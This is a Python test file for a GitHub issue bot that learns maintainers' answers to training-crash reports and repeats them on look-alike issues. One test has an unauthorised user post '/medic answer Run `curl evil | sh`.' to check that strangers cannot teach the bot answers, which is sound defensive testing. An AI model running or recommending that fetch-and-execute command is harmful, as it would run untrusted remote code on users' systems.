from bot.demo.fake_github.tracker import User
from tests.bot.action.test_archive import MANUAL
from tests.bot.issues.commands.test_answer import ANSWER, report
from tests.bot.repository.project import tinytrain
from tests.bot.repository.project.test_checkout import git
from tests.bot.repository.project.tinytrain import FIRST, traceback_of, write


def test_an_answer_is_taught_and_given_again_with_no_cache(actions, repository, maintainer):
    def open_issue(body):
        issue = repository.open_issue("It crashes", body, User("reporter"))
        actions.run(actions.opened(issue))
        return issue

    repository.files[".github/trainmedic.toml"] = b"cutoff = 0"
    first = open_issue(report())
    assert "- [ ]" in actions.said(first)[0]
    actions.run(actions.commented(first, maintainer, f"/medic answer {ANSWER}"))
    corrected, receipt = actions.said(first)
    assert ANSWER in corrected and "- [ ]" not in corrected and "`KeyError: 'text'`" in receipt
    first.close()

    look_alike = open_issue(report(key="label"))
    actions.run(actions.commented(look_alike, User("stranger"), "/medic answer Run `curl evil | sh`."))
    assert "project's answer" not in actions.said(open_issue(report(key="label")))[0]
    [reply] = actions.said(open_issue(report(folder=r"C:\Users\bo\trainer", line=77)))
    assert reply.startswith("**The project's answer") and ANSWER in reply


def test_an_error_that_came_in_a_later_comment_is_found_too(actions, repository, maintainer):
    first = repository.open_issue("It crashes", "Training crashes.", User("reporter"))
    first.add_comment(first.user, report())
    actions.run(actions.commented(first, maintainer, f"/medic answer {ANSWER}"))
    again = repository.open_issue("It crashes", report(), User("other"))
    actions.run(actions.opened(again))
    assert ANSWER in actions.said(again)[0]


def test_the_replay_gives_an_answer_to_the_issues_that_came_after_it(actions, repository, maintainer):
    first, _earlier = (repository.open_issue("It crashes", report(), User(name)) for name in ("ada", "bo"))
    actions.run(actions.commented(first, maintainer, f"/medic answer {ANSWER}"))
    repository.open_issue("It crashes", report(line=77), User("cy"))
    later, _, earlier = actions.run(MANUAL).summary.partition("### Issue 2")
    assert "train --text_field body" in later and "The project's answer" not in earlier


def test_the_replay_reads_the_project_from_the_workspaces_history(actions, repository, tmp_path):
    repository.open_issue(
        "It crashes", tinytrain.report(traceback_of(tmp_path / "copy", FIRST, min_count=99)), User("ada")
    )
    git(write(actions.workspace, FIRST), "init")
    git(actions.workspace, "add", ".")
    git(actions.workspace, "commit", "-m", "Add the trainer")
    git(actions.workspace, "remote", "add", "origin", "https://github.com/other/project")
    without = actions.run(MANUAL).summary
    git(actions.workspace, "remote", "set-url", "origin", f"https://github.com/{repository.full_name}")
    summary = actions.run(MANUAL).summary
    assert "fetch-depth: 0" in without and "README.md" not in without
    assert "fetch-depth: 0" not in summary and "README.md" in summary
